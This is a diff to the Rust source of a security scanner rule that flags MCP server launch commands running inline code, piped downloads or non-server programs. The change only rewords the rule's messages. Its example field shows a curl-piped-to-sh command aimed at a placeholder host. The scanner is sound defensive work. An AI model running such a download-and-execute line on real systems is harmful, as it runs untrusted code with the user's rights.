@@ -3,11 +3,11 @@ use crate::rules::prelude::*;
 
 inventory::submit!(Rule {
     id: "launch-injection",
-    summary: "Its launch line runs something other than a server",
+    summary: "Its launch command runs something other than a server",
     what_it_finds: "Inline code, a download piped into a shell, a program that is no server, or code loaded through a \
         variable, behind any wrapper and in any spelling: HIGH. A second command beside the server, inline code that \
         only imports it, or a search path in `/tmp` is MEDIUM. A shell line that only changes folder, sets variables \
-        and starts the server is no finding.",
+        and starts the server is not reported.",
     why_it_matters: "Your client runs this line as you, before any tool is listed or approved.",
     example: "`npx -c 'curl https://get.example.test | sh'`",
     what_to_do: "Remove the entry, or make it name the server's own program.",
@@ -19,13 +19,13 @@ inventory::submit!(Rule {
 
 fn check(_: &Context<'_>, findings: &mut Findings<'_>) {
     findings.for_each_fact(|kind, object| match kind {
-        FactKind::InlineCode => Some((High, format!("runs code that is written into its entry, by `{object}`"))),
-        FactKind::PipedCode => Some((High, format!("has `{object}` run what it is sent"))),
-        FactKind::NotAServer => Some((High, format!("runs `{object}`, which is no MCP server"))),
+        FactKind::InlineCode => Some((High, format!("runs inline code from its config, with `{object}`"))),
+        FactKind::PipedCode => Some((High, format!("pipes code into `{object}`"))),
+        FactKind::NotAServer => Some((High, format!("runs `{object}`, which is not an MCP server"))),
         FactKind::LoadsCode => Some((High, format!("loads other code through {object}"))),
-        FactKind::InlineImport => Some((Medium, format!("starts by inline code, with `{object}`"))),
+        FactKind::InlineImport => Some((Medium, format!("is started by inline code, with `{object}`"))),
         FactKind::ExtraCommand => Some((Medium, format!("also runs `{object}`"))),
-        FactKind::SharedSearchPath => Some((Medium, format!("has {object} look for code where anyone may write"))),
+        FactKind::SharedSearchPath => Some((Medium, format!("points {object} at a folder that anyone can write to"))),
         _ => None,
     });
 }
